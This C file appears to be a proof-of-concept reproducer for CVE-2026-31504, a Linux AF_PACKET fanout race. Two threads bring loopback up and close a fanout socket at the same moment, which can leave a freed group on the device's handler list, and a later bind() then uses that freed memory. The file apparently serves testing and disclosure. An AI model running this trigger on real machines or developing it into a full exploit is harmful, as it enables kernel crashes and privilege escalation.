// SPDX-License-Identifier: GPL-2.0-or-later
// CVE-2026-31504. One thread brings a device up while another closes a fanout socket bound
// to it. If packet_notifier() finds the socket before packet_release() unlists it, and hooks
// it up between the unhooking and fanout_release(), the group is freed while still on the
// device's list of handlers. That takes two preemptions; the next bind() meets the freed group.
#include <arpa/inet.h>
#include <err.h>
#include <errno.h>
#include <net/if.h>
#include <pthread.h>
#include <sys/ioctl.h>
#include <sys/socket.h>
#include <unistd.h>
#include <linux/if_ether.h>
#include <linux/if_packet.h>

#define GROUP_ID 2

static int control, member;

static int set_lo_flags(short flags)
{
	struct ifreq lo = { .ifr_name = "lo", .ifr_flags = flags };

	return ioctl(control, SIOCSIFFLAGS, &lo);
}

static int open_on_lo(void)
{
	struct sockaddr_ll lo = {
		.sll_family = AF_PACKET,
		.sll_protocol = htons(ETH_P_802_EX1),
		.sll_ifindex = if_nametoindex("lo"),
	};
	int sock = socket(AF_PACKET, SOCK_RAW, 0);

	if (sock < 0)
		err(2, "packet socket");
	if (bind(sock, (struct sockaddr *)&lo, sizeof(lo)))
		err(2, "bind");
	return sock;
}

static void *bring_up(void *unused)
{
	set_lo_flags(IFF_UP);
	return NULL;
}

static void *close_member(void *unused)
{
	close(member);
	return NULL;
}

static pthread_t start(void *(*fn)(void *), void *arg)
{
	pthread_t thread;

	errno = pthread_create(&thread, NULL, fn, arg);
	if (errno)
		err(2, "pthread_create");
	return thread;
}

int main(void)
{
	int group = PACKET_FANOUT_HASH << 16 | GROUP_ID;

	control = socket(AF_INET, SOCK_DGRAM, 0);
	if (control < 0)
		err(2, "control socket");
	// A socket can join a group only while its device is up.
	if (set_lo_flags(IFF_UP))
		err(2, "bringing lo up");
	member = open_on_lo();
	if (setsockopt(member, SOL_PACKET, PACKET_FANOUT, &group, sizeof(group)))
		err(2, "PACKET_FANOUT");
	if (set_lo_flags(0))
		err(2, "taking lo down");

	pthread_t first = start(bring_up, NULL);
	pthread_t second = start(close_member, NULL);

	pthread_join(first, NULL);
	pthread_join(second, NULL);
	close(open_on_lo()); // touches the device's list of handlers
	close(control);
	return 0;
}
